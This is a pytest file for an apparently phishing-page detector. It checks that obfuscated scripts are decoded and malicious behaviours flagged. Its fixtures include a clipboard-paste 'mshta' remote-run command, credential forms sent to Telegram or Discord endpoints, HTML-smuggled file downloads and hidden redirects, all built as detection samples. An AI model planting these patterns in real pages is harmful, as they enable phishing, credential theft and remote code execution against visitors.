"""What `page` reads from scripts."""

import base64
import io
import zipfile
from urllib.parse import quote

import polars as pl
import pytest
from hypothesis import given
from hypothesis import strategies as st

import threatsift
from tests.fuzzing.extremes import packed_script
from tests.support import ROOT
from tests.synthetic.pages import ORDINARY, PHISHING
from threatsift.detectors.page.model.features import measure
from threatsift.detectors.page.parsing.document import parse_page, parse_with_scripts
from threatsift.detectors.page.parsing.structure import read_structure
from threatsift.detectors.page.scripts.layers import MOST_CHARACTERS, MOST_LAYERS
from threatsift.records.pages import Page


def b64(data):
    return base64.b64encode(data if isinstance(data, bytes) else data.encode()).decode()


def script(code):
    return f"<script>{code}</script>"


def behaviours(html):
    return [each.name for each in measure([Page("", html)])[0].behaviours[0]]


def judged(tmp_path, html, **options):
    pl.DataFrame({"html": [html]}).write_parquet(tmp_path / "pages.parquet")
    return next(threatsift.scan(tmp_path / "pages.parquet", include_all=True, **options))


def archive():
    with zipfile.ZipFile(file := io.BytesIO(), "w") as zipped:
        zipped.writestr("invoice.txt", "nothing")
    return file.getvalue()


FORM = "<html><p>Open the café's mailbox<form><input type=password name=secret></form>"
ENCODINGS = {
    "percent": lambda html: script(f'document.write(unescape("{quote(html)}"))'),
    "base64": lambda html: script(f"// it's here\nvar a = '{b64(html)}'; document.body.innerHTML = atob(a)"),
    "pieces": lambda html: script(f"document.write(atob('{b64(html)[:21]}' +\n '{b64(html)[21:]}'))"),
    "backwards": lambda html: script(f"document.write(atob('{b64(html)[::-1]}'.split('').reverse().join('')))"),
    "hex": lambda html: script(f"document.write(fromHex('{html.encode().hex()}'))"),
    "escapes": lambda html: script('document.write("' + "".join(f"\\u{ord(c):04x}" for c in html) + '")'),
    "codes": lambda html: script(f"document.write(String.fromCharCode({', '.join(str(ord(c)) for c in html)}))"),
    "code in code": lambda html: script(f"eval(atob('{b64(f'document.write(atob(`{b64(html)}`))')}'))"),
    "source": lambda html: f'<script src="data:text/javascript;base64,{b64(f"document.write(`{html}`)")}"></script>',
    "frame": lambda html: f'<iframe src="data:text/html;base64,{b64(html)}"></iframe>',
    "handler": lambda html: f"<body onload=\"document.write(atob('{b64(html)}'))\">",
}


@pytest.mark.parametrize("name", ENCODINGS)
def test_an_encoded_page_is_read(name):
    document = parse_with_scripts(Page("", ENCODINGS[name](FORM)))
    assert "café's mailbox" in document.markup and document.tree.css_first("input[type=password]")
    assert behaviours(ENCODINGS[name](FORM)) == ["hides its content from filters"]


def test_a_packed_script_is_read():
    packed = "eval(function(p,a,c,k,e,d){return p}('0.1(\\'<2><3 4=5></2>\\')',6,6,'%s'.split('|'),0,{}))"
    html = script(packed % "document|write|form|input|type|password")
    assert '<input type="password">' in parse_with_scripts(Page("", html)).markup


@pytest.mark.parametrize(("layers", "is_read"), [(MOST_LAYERS, True), (MOST_LAYERS + 1, False)])
def test_layers_are_undone_to_a_depth_and_more_still_alert(tmp_path, layers, is_read):
    html = FORM
    for _ in range(layers):
        html = ENCODINGS["base64"](html)
    assert ("mailbox" in parse_with_scripts(Page("", html)).markup) == is_read
    assert judged(tmp_path, html).alert


def test_a_drawn_page_is_judged_and_explained(tmp_path):
    finding = judged(tmp_path, ENCODINGS["percent"](PHISHING))
    assert finding.alert and "verify your account" in finding.title and "1 layer of encoding" in finding.reasons[0]


def test_a_released_model_reads_no_scripts(tmp_path):
    model = ROOT / "tests/fixtures/released-9efbffc/models/page-pages"
    assert judged(tmp_path, ENCODINGS["percent"](PHISHING), models=[model]).verdict == "no content"


STEPS = "<p>Press the Windows key + R, then Ctrl + V, then Enter."
LOGIN = "<form action='%s'><input name=user><input type=password></form>"
SAVE = "a = document.createElement('a'); a.href = URL.createObjectURL(new Blob([d])); a.download = '%s'; a.click()"
SVG = "<?xml version='1.0'?><svg xmlns='http://www.w3.org/2000/svg'>%s</svg>"


@pytest.mark.parametrize(
    ("html", "title"),
    [
        (STEPS + script("navigator.clipboard.writeText('cmd /c echo hello')"), "running a command"),
        (
            "<p>Я не робот" + script(f"navigator.clipboard.writeText(atob('{b64('mshta https://a.example/')}'))"),
            "running a command",
        ),
        (f"<h1>Verify you are human</h1>{STEPS}<script src=a.js></script>", "running a command"),
        (LOGIN % "" + script("fetch(`https://api.telegram.org/bot${token}/sendMessage`)"), "third party"),
        (LOGIN % "" + script(f"fetch(atob('{b64('https://discord.com/api/webhooks/1/a')}'))"), "third party"),
        (LOGIN % "https://formspree.io/f/a", "third party"),
        (script(f"d = atob('{b64(archive())}');" + SAVE % "a"), "smuggles a file"),
        (script(f"d = xor(atob('{b64(bytes(range(256)) * 9)}'));" + SAVE % "invoice.iso"), "smuggles a file"),
        (script(f"location.href = atob('{b64('https://a.example/login')}')"), "redirects in secret"),
        ("<meta http-equiv=refresh content='0;url=https://a.example/#jo@example.org'>", "redirects in secret"),
        (SVG % script("<![CDATA[ window.location.href = target ]]>"), "an image"),
        (script("var _0x1a2b = ['a', 'b']; (function (_0x3c4d) {})(_0x1a2b)"), "hides its content"),
    ],
)
def test_a_behaviour_alerts_by_itself(tmp_path, html, title):
    finding = judged(tmp_path, html)
    assert finding.alert and finding.verdict == "malicious" and title in finding.title


@pytest.mark.parametrize(
    "html",
    [
        f"{STEPS}<pre>cmd /c ver</pre>" + script("navigator.clipboard.writeText('cmd /c ver')"),
        LOGIN % "/login" + "<form action='https://formspree.io/f/a'><textarea></textarea></form>",
        LOGIN % "/login" + script("""document.write(unescape("%3Cscript src='" + host + "ga.js'%3E%3C/script%3E"))"""),
        LOGIN % "/login" + script("back = 'https%3A%2F%2Fa.example%2F'; location = decodeURIComponent(back)"),
        script(f"logo = atob('{b64(bytes(range(256)))}');" + SAVE % "chart.png"),
        script("var _0x1a2b = []; window._cf_chl_opt = {}"),
        SVG % script("function zoom(node) { node.setAttribute('width', 9) }"),
        ORDINARY + script("box.innerHTML = '<form><input type=password></form>'"),
    ],
)
def test_honest_uses_of_the_same_means_are_no_evidence(html):
    assert behaviours(html) == []


def test_a_plain_redirect_names_its_target(tmp_path):
    finding = judged(tmp_path, script("var to = 'https://www.example.org/docs/'; location.replace(to)"))
    assert finding.verdict == "no content" and "example.org/docs" in finding.reasons[1]


@pytest.mark.slow
def test_drawn_markup_is_cut_to_what_parses_quickly():
    bomb = "<html>" + "".join(f"<b id={number}>" for number in range(2000)) + "<p>x" * 50_000
    assert parse_with_scripts(Page("", ENCODINGS["base64"](bomb))).markup.count("<b ") < 10_000


def test_packed_scripts_share_one_limit():
    layers = parse_with_scripts(Page("", packed_script(25_000).decode() * 20)).layers
    assert MOST_CHARACTERS < sum(map(len, layers.code)) < 1.5 * MOST_CHARACTERS and layers.unread


PIECES = [*"\"'`\\/*+(),=%<>\n", "atob", "document.write", "%3Cp%3E" * 3, "PHA+" * 5, "\\x4", "\\ud800", "%ud800" * 3]
PIECES += [
    "String.fromCharCode(",
    "0x61," * 8,
    "09,",
    "data:;base64,",
    "p,a,c,k,e,}('",
    "',0,1,'a'.split(",
    "location=",
]


@given(st.lists(st.sampled_from(PIECES)))
def test_any_script_is_read(pieces):
    measured, (document,), _ = measure([Page("", script("".join(pieces)))])
    assert len(measured.behaviours) == 1 and document.layers.markup_depth <= MOST_LAYERS + 1


def test_starts_of_links_in_a_comment_are_not_searched_again_and_again():
    """Searching from each of these to the comment's end took many minutes."""
    page = Page("", f'<!--{"<a " * 200_000}--><a title="1 < 2" href="https://shop.example/">Shop</a>')
    assert read_structure(parse_page(page)).link_hosts == {"shop.example": 1}
